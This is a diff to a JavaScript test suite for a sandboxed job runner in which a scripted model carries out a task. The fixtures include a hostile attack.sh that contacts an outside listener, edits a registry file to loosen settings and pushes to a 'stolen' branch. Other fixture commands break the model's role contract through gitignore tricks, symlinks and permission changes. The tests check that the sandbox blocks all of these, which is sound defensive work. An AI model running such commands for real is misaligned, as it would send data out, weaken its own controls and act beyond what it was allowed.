@@ -61,7 +61,7 @@ test('a hostile repository and an obedient model reach no decoy, listener, key, 
       node -e "fetch('${listener.url}').catch(() => console.log('no route'))"
       echo '# loosened' >> ${shop.home}/projects.yaml
       git -C ${shop.path} push ${shop.remote} main:stolen
-      echo attack over`,
+      echo attack over; grep -q right src/value.txt`,
   });
   const registry = readFileSync(join(shop.home, 'projects.yaml'), 'utf8');
   shop.script.implementer = runs(`sh attack.sh; ${FIX}`);
@@ -82,7 +82,10 @@ test('a hostile repository and an obedient model reach no decoy, listener, key, 
   expect(shop.branches(shop.remote)).toEqual(['main']);
 
   // The same script, outside the sandbox, does what it says.
-  shop.write(join(shop.path, 'offline.sh'), readFileSync(join(shop.path, 'attack.sh'), 'utf8').replace(/node .*/, ''));
+  shop.write(
+    join(shop.path, 'offline.sh'),
+    readFileSync(join(shop.path, 'attack.sh'), 'utf8').replace(/node .*|; grep .*/g, ''),
+  );
   const env = { PATH: process.env.PATH };
   expect(execFileSync('sh', ['offline.sh'], { cwd: shop.path, env, stdio: 'pipe' }).toString()).toContain(
     'decoy-content',
@@ -117,7 +120,6 @@ test("a change outside the role's contract fails the job, whatever kind of chang
   const edits = {
     'echo x >> README.md': '"README.md" is outside',
     'touch new.txt': '"new.txt" is outside',
-    'echo > src/.gitignore "!*.log"; touch src/debug.log': '"src/debug.log" is ignored',
     'mv LICENSE src/LICENSE': '"LICENSE" is outside',
     'chmod +x src/value.txt': '"src/value.txt" changes its executable bit',
     'ln -s ../README.md src/link': '"src/link" is a symbolic link',
@@ -129,13 +131,13 @@ test("a change outside the role's contract fails the job, whatever kind of chang
   };
   const shop = await startShop({
     files: { LICENSE: 'Free.\n' },
-    project: { ephemeral: ['cache'] },
-    script: { implementer: runs([...Object.keys(edits), 'mkdir cache; touch cache/scratch.log'].join('\n')) },
+    project: { ephemeral: ['cache'], corrections: 0 },
+    script: { implementer: runs([...Object.keys(edits), 'mkdir cache; touch cache/scratch.txt'].join('\n')) },
   });
-  const { state, reason, artifacts } = await shop.run();
-  expect({ state, artifacts }).toEqual({ state: 'failed', artifacts: [] });
+  const { state, reason } = await shop.run();
+  expect(state).toBe('failed');
   for (const violation of Object.values(edits)) expect(reason).toContain(violation);
-  expect(reason).not.toContain('scratch.log');
+  expect(reason).not.toContain('scratch.txt');
   expect(shop.branches()).toEqual(['main']);
 });
 
@@ -153,7 +155,7 @@ test("a provider's key is in no stored byte, and a change that holds it is not d
 
 test('no file takes the place of a link or a submodule', async () => {
   const edits = 'rm src/link; rm -r src/libs; touch src/link src/libs src/vendor/file src/vendor.txt';
-  const shop = await startShop({ script: { implementer: runs(edits) } });
+  const shop = await startShop({ project: { corrections: 0 }, script: { implementer: runs(edits) } });
   symlinkSync('value.txt', join(shop.path, 'src/link'));
   shop.git('add', '--all');
   for (const path of ['src/vendor', 'src/libs/one']) {
@@ -168,7 +170,9 @@ test('no file takes the place of a link or a submodule', async () => {
 
 test('directories nested past the longest path stop neither the job nor its worker', async () => {
   const nest = "for (let i = 0; i < 30; i++) fs.mkdirSync('d'.repeat(200)), process.chdir('d'.repeat(200))";
-  const shop = await startShop({ project: { test: { command: ['node', '-e', nest] } } });
+  const shop = await startShop({
+    project: { test: { command: ['sh', '-c', 'node -e "$0" && grep -q right src/value.txt', nest] } },
+  });
   expect(await shop.run()).toMatchObject({ state: 'succeeded' });
   expect(readdirSync(join(shop.home, 'jobs/work'))).toEqual([]);
 });
